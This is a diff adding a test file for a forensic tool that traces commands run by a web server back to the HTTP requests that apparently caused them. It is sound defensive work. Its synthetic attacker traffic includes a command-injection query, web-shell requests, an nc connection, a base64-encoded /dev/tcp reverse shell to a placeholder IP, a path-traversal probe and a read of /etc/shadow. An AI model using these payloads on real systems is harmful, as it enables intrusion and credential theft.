@@ -1,0 +1,124 @@
+"""A web server's child traces back to the likely request, and other requests stay small."""
+
+from base64 import b64encode
+from dataclasses import replace
+
+import pytest
+
+from backtrail_graph.model.types import Kind
+from backtrail_graph.store import Scan
+from bench.logs.writer import UNSET, Task
+from tests.ingest.logs.artifacts.logs import entry_point, flows, request, sudo, syslog
+
+ATTACKER = "203.0.113.66"
+WORKER = Task(200, 100, "/usr/sbin/apache2", ("apache2",), "/var/www/html", 33, UNSET)
+
+
+def visitors(first=-30, last=90):
+    pages = ("GET /index.php", "GET /logo.png", "POST /cart.php")
+    return [
+        request(second, f"198.51.100.{n + second % 50}", page)
+        for second in range(first, last)
+        for n, page in enumerate(pages, 1)
+    ]
+
+
+def access_log(*requests):
+    return sorted([*visitors(), *requests], key=lambda line: line.partition("[")[2][:20])
+
+
+def run_shell(log, pid, command, cwd=WORKER.cwd):
+    shell = log.spawn(replace(WORKER, cwd=cwd), pid, "/usr/bin/sh", "-c", command)
+    program, *arguments = command.split()
+    return log.spawn(shell, pid + 1, f"/usr/bin/{program}", *arguments)
+
+
+@pytest.mark.parametrize("rules", [None, {"execve"}], ids=["all calls", "only execve"])
+@pytest.mark.parametrize(
+    ("line", "cwd"),
+    [
+        ("GET /index.php?host=1%3Buname+-a", WORKER.cwd),
+        ("GET /up/x.php?m=" + b64encode(b'["uname", "-a"]').decode(), WORKER.cwd),
+        ("POST /up/x.php", "/var/www/html/up"),
+        ("POST /x.php", WORKER.cwd),
+    ],
+)
+def test_a_child_traces_back_to_its_request(graph, log, lines, rules, line, cwd):
+    log.rules = rules
+    run_shell(log, 300, "uname -a", cwd)
+    graph.load(lines, access_log(request(0, ATTACKER, line)), host="web1")
+    assert entry_point(graph, "exe:/usr/bin/uname") == ATTACKER
+    assert graph.facts(f"ip:{ATTACKER}").request == line
+    (edge,) = flows(graph, f"ip:{ATTACKER}")
+    assert edge.inferred
+    assert edge.detail.startswith(f"{line} (200); joined by time")
+    assert not [cause for cause in graph.causes("exe:/usr/bin/uname") if cause.startswith("198.51.100.")]
+
+
+def test_each_child_gets_its_own_request(graph, log, lines):
+    run_shell(log, 300, "whoami")
+    run_shell(log, 310, "uname -a")
+    requests = request(0, ATTACKER, "GET /x.php?c=whoami"), request(0, "203.0.113.7", "GET /x.php?c=uname+-a")
+    graph.load(lines, access_log(*requests), host="web1")
+    assert entry_point(graph, "exe:/usr/bin/whoami") == ATTACKER
+    assert entry_point(graph, "exe:/usr/bin/uname") == "203.0.113.7"
+
+
+def test_a_request_that_timed_out_explains_a_shell_from_a_minute_before(graph, log, lines):
+    run_shell(log, 300, "nc 192.0.2.7 4444")
+    graph.load(lines, access_log(request(60, ATTACKER, "GET /x.php?c=nc+192.0.2.7+4444", 504)), host="web1")
+    assert entry_point(graph, "exe:/usr/bin/nc") == ATTACKER
+
+
+def test_an_uploaded_script_traces_back_to_the_upload(graph, log, lines):
+    log.open(WORKER, "/var/www/html/up/x.php", 5, 0x241)
+    log.write(WORKER, 5)
+    graph.load(lines, access_log(request(0, ATTACKER, "POST /upload.php")), host="web1")
+    assert entry_point(graph, "file:/var/www/html/up/x.php") == ATTACKER
+
+
+def test_a_recorded_connection_gets_the_request_and_no_twin(graph, log, lines):
+    log.accept(WORKER, 5, ATTACKER, 40000)
+    run_shell(log, 300, "id")
+    graph.load(lines, access_log(request(0, ATTACKER, "GET /index.php")), host="web1")
+    (socket,) = graph.find(f"ip:{ATTACKER}")
+    assert (socket.facts.remote_port, socket.facts.request) == (40000, "GET /index.php")
+
+
+@pytest.mark.parametrize("parent", [Task(200, exe="/usr/bin/python3", uid=0, session=UNSET), Task(200, uid=33)])
+def test_what_no_web_server_started_gets_no_request(graph, log, lines, parent):
+    log.spawn(parent, 300, "/usr/bin/uname", "-a")
+    graph.load(lines, access_log(), host="web1")
+    assert not [cause for cause in graph.causes("exe:/usr/bin/uname") if cause.startswith("198.51.100.")]
+
+
+@pytest.mark.parametrize(
+    ("peer", "proxies", "entry"),
+    [("192.0.2.1", (), "192.0.2.1"), ("192.0.2.1", ("192.0.2.0/24",), ATTACKER), ("127.0.0.1", (), ATTACKER)],
+)
+def test_a_forwarded_address_is_believed_only_from_a_known_proxy(graph, log, lines, peer, proxies, entry):
+    run_shell(log, 300, "whoami")
+    forwarded = request(0, peer, "GET /x.php?c=whoami", rest=f' "10.9.9.9, {ATTACKER}"')
+    graph.load(lines, access_log(forwarded), host="web1", proxies=proxies)
+    assert entry_point(graph, "exe:/usr/bin/whoami") == entry
+    assert graph.facts(f"ip:{entry}").forwarded_for == ["10.9.9.9", ATTACKER]
+
+
+def test_su_by_the_web_account_traces_back_to_the_web_shell_with_no_sensor(graph):
+    auth = syslog(
+        (600, "su[450]: Successful su for ann by www-data"),
+        (600, "su[450]: + /dev/pts/1 www-data:ann"),
+        sudo(620, "ann", "/bin/cat /etc/shadow", "pts/1", "/var/www/html/up"),
+    )
+    shell = "GET /up/x.php?m=" + b64encode(b'["bash", "-c", "sh -i >& /dev/tcp/192.0.2.7/9 0>&1"]').decode()
+    scan = request(590, "203.0.113.7", "GET /cgi-bin/../../../bin/sh", 404)
+    graph.load(auth, [*visitors(500, 700), request(0, ATTACKER, shell), scan], host="web1")
+    assert entry_point(graph, "exe:/bin/cat") == ATTACKER
+
+
+def test_many_requests_make_one_node_for_each_client(graph):
+    graph.load([*visitors(0, 1000), request(1000, ATTACKER, "GET /x.php?cmd=id")], host="web1")
+    assert len(graph.store.scan(Scan(Kind.SOCKET), 1000)) == 52 + 3 + 1  # with a form's first posts, and the attack
+    assert sum(edge.count for edge in flows(graph, "ip:198.51.100.0/24")) == 3000
+    assert graph.effects(f"ip:{ATTACKER}") == {ATTACKER, "web server None"}
+    assert graph.facts(f"ip:{ATTACKER}").request == "GET /x.php?cmd=id"
